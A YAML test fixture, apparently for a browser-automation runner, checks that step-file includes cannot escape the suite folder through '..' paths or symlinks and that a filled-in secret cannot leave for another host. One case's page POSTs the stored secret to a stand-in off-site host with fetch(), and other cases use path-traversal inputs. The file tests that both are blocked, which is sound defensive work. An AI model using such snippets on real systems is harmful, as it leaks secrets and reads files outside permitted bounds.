# The control names a file with the same steps inside the suite's folder.
- title: Files of steps
  as-file: true
  links: {suite/link.steps: outside.steps, suite/up: ., suite/env.steps: suite/.env}
  folder: {suite/.keep: ""}
  defaults:
    rule: F6
    folder: {outside.steps: &visit "open ${site}/included", suite/inside.steps: *visit, suite/.env: *visit}
    steps: include ${vary}
    witness: site
    sign: GET /included
    expect: {fails: USAGE, says: outside}
  cases:
    - {name: include through .., vary: [../outside.steps, inside.steps]}
    - {name: include through a link, vary: [link.steps, inside.steps]}
    - {name: include through a linked folder, vary: [up/outside.steps, inside.steps]}
    - {name: include of a link to another kind of file, vary: [env.steps, inside.steps], expect: {fails: USAGE, says: does not end in .steps}}
    - {name: setup through .., before: "# @setup ${vary}", steps: get title, vary: [../outside.steps, inside.steps]}

- title: What a setup left
  as-file: true
  defaults:
    rule: V4
    before: "# @setup in.steps\nallow 127.0.0.1"
    files: {/in: '<input oninput="localStorage.kept = value; document.cookie = ''session=ada''">'}
    folder: {suite/in.steps: "open ${site}/in\nfill input ${vary}"}
    vary: ["$env:JR_SECRET", "'${secret}'"]
  cases:
    - {name: signs the journey in, page: <p>Hello, witness: site, sign: session=ada, expect: {works: true}}
    - {name: keeps its secret redacted, page: <script>document.title = localStorage.kept</script>, steps: get title, witness: output, sign: ss w/}
    - name: keeps its secret from another host
      page: <button onclick="fetch('${off}/x', {method:'POST', body:localStorage.kept}).finally(() => document.title = 'sent')">Send</button>
      steps: "click button\nexpect title sent"
      sign: ss w/
      expect: {fails: UNSAFE_SECRET S7}
